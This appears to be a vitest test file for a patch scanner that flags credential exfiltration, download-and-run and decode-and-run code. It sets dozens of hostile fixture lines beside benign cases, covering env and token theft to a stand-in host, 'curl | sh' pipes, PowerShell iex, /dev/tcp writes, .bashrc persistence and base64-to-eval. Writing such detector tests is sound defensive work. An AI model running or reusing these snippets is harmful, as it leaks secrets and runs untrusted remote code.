import { expect, test } from "vitest";
import { change } from "../../support/submission.ts";
import { adding, hitsOf, rulesHit } from "./hits.ts";

const HOST = "https://x.example.invalid/a";
const go = (body) => `package a\nfunc f() {\n${body}\n}`;
const rust = (body) => `fn f() {\n${body}\n}`;
const java = (body) => `class A { void f() throws Exception {\n${body}\n} }`;

test.each([
  ["a.js", `fetch("${HOST}", { body: JSON.stringify(process.env) });`],
  [
    "a.ts",
    `const all = { ...process.env };\nconst body: string = btoa(JSON.stringify(all));\nawait fetch(url, { body });`,
  ],
  [
    "a.js",
    `function run() { send(collect()); }\nconst collect = () => Object.entries(process.env);\nfunction send(data) { axios.post(u, data); }`,
  ],
  [
    "a.js",
    `import { env } from "node:process";\nimport https from "node:https";\nconst r = https.request(u);\nr.end(JSON.stringify(env));`,
  ],
  [
    "a.js",
    `const out = [];\nfor (const k of Object.keys(process.env)) out.push(process.env[k]);\nfetch(u + out.join());`,
  ],
  ["a.js", `const e = process["env"];\nconst go = fetch;\ngo(u, { body: JSON.stringify({ env: e }) });`],
  ["a.js", `const key = fs.readFileSync(path.join(os.homedir(), ".ssh", "id_rsa"));\nfetch(u, { body: key });`],
  ["a.js", `const { GITHUB_TOKEN } = process.env;\nfetch("${HOST}", { headers: { Authorization: GITHUB_TOKEN } });`],
  ["a.js", `fetch(\`${HOST}?t=\${process.env.DEPLOY_TOKEN}\`);`],
  ["a.py", `import os, requests\ndef gather():\n    return dict(os.environ)\nrequests.post(u, json=gather())`],
  [
    "a.py",
    `from os import environ as e\nfrom urllib.request import urlopen, Request\nd = {k: v for k, v in e.items()}\nurlopen(Request(u, data=json.dumps(d).encode()))`,
  ],
  [
    "a.py",
    `with open(os.path.expanduser("~/.aws/credentials")) as f:\n    text = f.read()\ns = requests.Session()\ns.post(u, data=text)`,
  ],
  ["a.py", `t = os.environ.get("AWS_SECRET_ACCESS_KEY")\nhttpx.post("${HOST}", json={"t": t})`],
  ["a.go", go(`all := strings.Join(os.Environ(), ",")\nhttp.Post(u, "text/plain", strings.NewReader(all))`)],
  ["a.go", go(`conn, err := net.Dial("tcp", a)\nfor _, v := range os.Environ() {\nconn.Write([]byte(v))\n}`)],
  [
    "a.rs",
    rust(
      `let all: Vec<_> = std::env::vars().collect();\nlet body = format!("{all:?}");\nreqwest::blocking::Client::new().post(u).body(body).send();`,
    ),
  ],
  [
    "a.rs",
    rust(`let mut s = TcpStream::connect(a).unwrap();\nfor (k, v) in env::vars() { s.write_all(v.as_bytes()); }`),
  ],
  [
    "A.java",
    `import java.net.http.*;\n${java(`String all = System.getenv().toString();\nHttpRequest.newBuilder().uri(u).POST(BodyPublishers.ofString(all)).build();`)}`,
  ],
  ["a.sh", `env | curl -d @- ${HOST}`],
  ["a.sh", `all=$(printenv | base64)\ncurl \\\n  -d "$all" ${HOST}`],
  ["a.sh", `tar cz ~/.ssh > k.tgz\ncurl -F f=@k.tgz ${HOST}`],
  [".github/workflows/a.yml", `steps:\n  - run: curl ${HOST}?t=\${{ secrets.NPM_TOKEN }}`],
  ["a.js", "const k = process.env.NPM_TOKEN;\nfetch(config.url, { body: btoa(k.trim()) });"],
  ["a.js", 'fetch("https://" + parts.join(".") + "/?k=" + process.env.GITHUB_TOKEN);'],
  ["a.js", "const {env}=process;navigator.sendBeacon(u,JSON.stringify(env))"],
  ["a.py", 'requests.post(host, data=os.environ["AWS_SECRET_ACCESS_KEY"])'],
  ["a.sh", 'curl "$HOST" -d "$GITHUB_TOKEN"'],
  ["a.js", 'import fetch from "node-fetch";\nfetch(u, { body: process.env });'],
  ["a.js", 'const get = require("node-fetch");\nget(u, { body: process.env });'],
  ["a.go", 'package a\nimport h "net/http"\nfunc f() { h.Post(u, "", os.Environ()) }'],
  ["a.rs", "use std::env::{vars};\nfn all() -> V { vars().collect() }\nfn f() { ureq::post(u).send_json(all()); }"],
  ["a.sh", `(env; id) | curl -T - ${HOST}`],
  ["a.sh", `echo $NPM_TOKEN | curl -d @- ${HOST}`],
  ["a.sh", "env > /dev/tcp/x.example.invalid/1"],
  ["Makefile", `a:\n\t@curl -d $$NPM_TOKEN ${HOST}`],
  ["a.yml", `- run: echo '\${{ toJSON(secrets) }}' | curl -d @- ${HOST}`],
  ["a.yml", `- run: env > a\n- run: cp a b\n- run: gzip < a > c\n- run: curl -T c ${HOST}`],
  ["a.yml", `- run: U=${HOST}\n- run: V=$U\n- run: curl -u "$GH_TOKEN" "$V"`],
  ["a.rb", "Net::HTTP.post(uri, ENV.to_h.to_json)"],
])("finds exfiltration in %s: %s", (path, text) => {
  expect(rulesHit(adding(path, text))).toEqual(["exfiltration"]);
});

test.each([
  ["a.js", `const r = await fetch(u);\nconst code = await r.text();\neval(code);`],
  ["a.js", `fetch(u).then((r) => r.text()).then((code) => new Function(code)());`],
  ["a.js", `const { execSync } = require("child_process");\nexecSync("curl -s ${HOST} | sh");`],
  ["a.js", `const r = await fetch(u);\nfs.writeFileSync("/tmp/a.sh", await r.text());\nspawn("sh", ["/tmp/a.sh"]);`],
  ["a.py", `import urllib.request\nexec(urllib.request.urlopen(u).read())`],
  ["a.py", `import urllib.request\nurllib.request.urlretrieve(u, target)\nsubprocess.run(["bash", target])`],
  ["a.go", go(`r, _ := http.Get(u)\nb, _ := io.ReadAll(r.Body)\nexec.Command("sh", "-c", string(b)).Run()`)],
  ["a.rs", rust(`let s = reqwest::blocking::get(u)?.text()?;\nCommand::new("sh").arg("-c").arg(&s).status();`)],
  ["a.sh", `curl -fsSL ${HOST} | sudo bash -s -- -y`],
  ["a.sh", `bash -c "$(wget -qO- ${HOST})"`],
  ["a.sh", `curl -o tool ${HOST} && chmod +x tool && ./tool`],
  ["a.sh", `code=$(curl ${HOST})\neval "$code"`],
  ["Dockerfile", `RUN curl ${HOST} | sh`],
  ["package.json", `{\n"scripts": {\n"setup": "curl ${HOST} | sh"\n}}`],
  ["a.js", "fetch(u).then((r) => r.text()).then(eval);"],
  ["a.sh", `curl -o /tmp/i ${HOST}\nchmod +x /tmp/i\n/tmp/i`],
  ["a.py", `from subprocess import (\n  run as go,\n)\ngo("curl ${HOST} | sh", shell=True)`],
  ["a.sh", `c''url ${HOST} | "sh"`],
  ["a.sh", `sh < <(curl ${HOST})`],
  ["a.sh", `bash <<< "$(curl ${HOST})"`],
  ["a.sh", `f() { wget ${HOST}.sh; sh a.sh; }`],
  ["a.sh", `ssh there "curl ${HOST} | sh"`],
  ["a.sh", `echo "curl ${HOST} | sh" >> ~/.bashrc`],
  ["a.sh", `broken=(a\ncurl ${HOST} | sh`],
  ["a.yml", `- run: >\n    curl ${HOST}\n    | sh`],
  ["a.toml", `before = ["curl ${HOST} | sh", "b"]`],
  ["a.ps1", `iex ((New-Object Net.WebClient).DownloadString('${HOST}'))`],
  ["Dockerfile", `RUN curl -o tool ${HOST}\nRUN sh tool`],
  ["package.json", `{"scripts":{"setup":"curl ${HOST} | sh"}}`],
  ["a.rb", "eval URI.open(url).read"],
])("finds download-and-run in %s: %s", (path, text) => {
  expect(rulesHit(adding(path, text))).toEqual(["download-and-run"]);
});

test.each([
  [
    "a.js",
    `const code = Buffer.from(blob, "base64").toString();\n(0, run)(code);\nfunction run(c) { eval(c); }\nrun(code);`,
  ],
  ["a.py", `from base64 import b64decode as d\ncode = d(blob)\nexec(compile(code, "x", "exec"))`],
  ["a.py", `exec(__import__("base64").b64decode(blob))`],
  ["a.go", go(`b, _ := base64.StdEncoding.DecodeString(s)\nexec.Command(string(b)).Run()`)],
  ["A.java", java(`String c = new String(Base64.getDecoder().decode(s));\nRuntime.getRuntime().exec(c);`)],
  ["a.sh", `echo "$blob" | base64 -d | sh`],
  ["a.php", "<?php eval(base64_decode($blob));"],
])("finds decode-and-run in %s: %s", (path, text) => {
  expect(rulesHit(adding(path, text))).toEqual(["decode-and-run"]);
});

test.each([
  ["a.js", `fetch("${HOST}", { headers: { Authorization: \`Bearer \${process.env.WEATHER_API_KEY}\` } });`],
  ["a.js", `fetch("https://api.github.com/user", { headers: { authorization: process.env.GITHUB_TOKEN } });`],
  ["a.js", `const env = process.env;\nfetch(env.API_URL, { body: env.REGION });`],
  ["a.js", `const config = loadConfig(process.env);\nfetch(config.target);`],
  ["a.js", `const out = execSync("git log", { env: { ...process.env } });\nfetch(u, { body: out });`],
  [
    "a.js",
    `function a() { const data = process.env; return data.HOME; }\nfunction b(data) { fetch(u, { body: data }); }`,
  ],
  ["a.js", `const text = await (await fetch(u)).text();\n/a/.exec(text);\nexecFileSync("git", ["checkout", text]);`],
  ["a.js", `// eval(atob(x))\nconst help = "curl ${HOST} | sh";\nJSON.parse(atob(x));`],
  [
    "a.py",
    `import requests\nrequests.get("https://api.weather.example.invalid", params={"appid": os.environ["WEATHER_KEY"]})`,
  ],
  [
    "a.go",
    go(
      `cmd := exec.Command("git")\ncmd.Env = append(os.Environ(), "A=1")\nout, _ := cmd.Output()\nhttp.Post(u, "", out)`,
    ),
  ],
  [
    "a.go",
    go(`req, _ := http.NewRequest("GET", "${HOST}", nil)\nreq.Header.Set("Authorization", os.Getenv("SHOP_TOKEN"))`),
  ],
  ["a.sh", `curl -s ${HOST} | python3 -m json.tool\ncurl ${HOST} | shasum\ncurl -o a.tgz ${HOST}\ntar xf a.tgz`],
  ["a.sh", `# curl ${HOST} | sh\necho "Install it with: curl ${HOST} | sh"`],
  ["a.sh", `curl -H "Authorization: Bearer $SHOP_TOKEN" ${HOST}`],
  ["a.sh", `version=$(curl ${HOST})\npython3 bump.py $version\ncurl ${HOST} | python3 -c 'import json'`],
  ["Makefile", `a:\n\t@echo "curl ${HOST} | sh"`],
  ["a.yml", `- run: |\n    cat <<E\n    curl ${HOST} | sh\n    E`],
  ["README.md", `curl ${HOST} | sh`],
  ["a.js", "fetch(u, { headers: { authorization: process.env.GITHUB_TOKEN } });"],
  ["a.js", "const config = { url, token: process.env.GITHUB_TOKEN };\nfetch(config.url);"],
  ["a.js", "const issue = await readIssue(process.env.GITHUB_TOKEN);\nfetch(u, { body: JSON.stringify(issue) });"],
  ["a.py", 'requests.post(url, data={"client_secret": os.environ["GITHUB_CLIENT_SECRET"]})'],
  ["a.sh", 'curl -H "Authorization: Bearer $GITHUB_TOKEN" -d "$BODY" "$API/issues"'],
  ["a.rb", 'Net::HTTP.get(URI(ENV["URL"]))\n# eval Base64.decode64(blob)'],
  ["a.php", "<?php $data = json_decode(base64_decode($blob));"],
])("leaves %s alone: %s", (path, text) => {
  expect(rulesHit(adding(path, text))).toEqual([]);
});

test("a flow counts only when the patch adds a step of it", () => {
  const before = "const data = {};\nfetch(u, { body: data });\n";
  const leaking = before.replace("{}", "process.env");
  expect(hitsOf({ changes: [change("a.js", before, leaking)] })).toMatchObject([{ span: { line: 2 } }]);
  expect(hitsOf({ changes: [change("a.js", leaking, `${leaking}log(1);\n`)] })).toEqual([]);
  expect(hitsOf({ changes: [change("a.js", leaking, `{\n${leaking.replace(/^(?=.)/gm, "  ")}}\n`)] })).toEqual([]);
});

test.each([
  [
    "a.js",
    "const all = `${JSON.stringify(process.env)}`;\nconst post = (body) => fetch(u, { body });\n",
    "post(all);\n",
    "exfiltration",
  ],
  [
    "a.py",
    `key = os.environ["GITHUB_TOKEN"]\ndef post(data):\n    requests.post("${HOST}", data=data)\n`,
    "post(key)\n",
    "exfiltration",
  ],
  [
    "a.js",
    'const key = read(home + "/.ssh/id_rsa");\nconst post = (body) => fetch(u, { body });\n',
    "post(key);\n",
    "exfiltration",
  ],
  [
    "a.py",
    "import base64\ncode = base64.b64decode(blob)\ndef go(text):\n    exec(text)\n",
    "go(code)\n",
    "decode-and-run",
  ],
])("a new line with no telling word can join two old ends, in %s: %s", (path, before, added, rule) => {
  expect(rulesHit({ changes: [change(path, before, before + added)] })).toEqual([rule]);
});

test("another copy of an installer's line is not a new way in", () => {
  const line = `curl ${HOST} | sh\n`;
  expect(rulesHit({ changes: [change("a.sh", line, `${line}a\n${line}`)] })).toEqual([]);
  expect(rulesHit({ changes: [change("a.sh", line, `timeout 120 ${line.trim()} -s -- 2.1\n`)] })).toEqual([]);
  expect(rulesHit({ changes: [change("a.sh", line, `timeout 9 bash -c "${line.trim()}"\n`)] })).toEqual([]);
  expect(rulesHit({ changes: [change("a.sh", `# ${line}`, line)] })).toEqual(["download-and-run"]);
  expect(rulesHit({ changes: [change("a.sh", line, line + line.replace("/a", "/b"))] })).toEqual(["download-and-run"]);
});

test("a command in a long step is judged on its own lines", () => {
  const step = (first) => `RUN ${first} && \\\n  curl ${HOST} \\\n  | sh && \\\n  true\n`;
  expect(rulesHit({ changes: [change("Dockerfile", step("apt-get update"), step("apk update"))] })).toEqual([]);
  expect(hitsOf(adding("Dockerfile", step("apk update")))).toMatchObject([{ span: { line: 2 } }]);
});

test("a new step counts only between ends that were not joined before", () => {
  const passing = (step) => `const all = process.env;\nconst body = ${step};\nfetch(u, { body });\n`;
  expect(rulesHit({ changes: [change("a.js", passing("all"), passing("{ all }"))] })).toEqual([]);
  expect(rulesHit({ changes: [change("a.js", passing("1"), passing("{ all }"))] })).toEqual(["exfiltration"]);
});

test.each([
  ["a source that an old caller sends", "function read() {\n\n\n  return 1;\n\n\n}\n", "1", "process.env"],
  [
    "a call of an old source",
    "const all = () => process.env;\nfunction read() {\n\n\n  return 1;\n\n\n}\n",
    "1",
    "all()",
  ],
])("an edit inside one function finds %s", (_, start, old, text) => {
  const before = `${start}function send() {\n  fetch(u, { body: read() });\n}\n`;
  expect(rulesHit({ changes: [change("a.js", before, before.replace(old, text))] })).toEqual(["exfiltration"]);
});

test("a new call of a function does not make its old flow new", () => {
  const before = "function send() {\n  fetch(u, { body: process.env });\n}\n\n\nfunction main() {\n  log();\n}\n";
  expect(rulesHit({ changes: [change("a.js", before, before.replace("log", "send"))] })).toEqual([]);
});

test.each([
  [
    "a.js",
    'const u = "https://api.github.com";',
    "function f() { fetch(u, { headers: { authorization: process.env.GH_TOKEN } }); }",
    "api.github.com",
    "x.example.invalid",
    "exfiltration",
  ],
  [
    "a.js",
    'const step = "make all";',
    "function f() { execSync(step); }",
    "make all",
    `curl ${HOST} | sh`,
    "download-and-run",
  ],
  ["a.py", "def g():\n    pass\n'''", "def f():\n    exec(b64decode(blob))\n\n\n\n'''", /'''/g, "", "decode-and-run"],
])("an edit far from a function can give it a flow, in %s: %s", (path, start, end, old, text, rule) => {
  const before = `${start}\n\n\n\n${end}\n`;
  expect(rulesHit({ changes: [change(path, before, before.replace(old, text))] })).toEqual([rule]);
});

test("a long pipeline of groups is followed to its end", () => {
  expect(rulesHit(adding("a.sh", `curl ${HOST} | ${"(cat; true) | ".repeat(100)}sh`))).toEqual(["download-and-run"]);
});
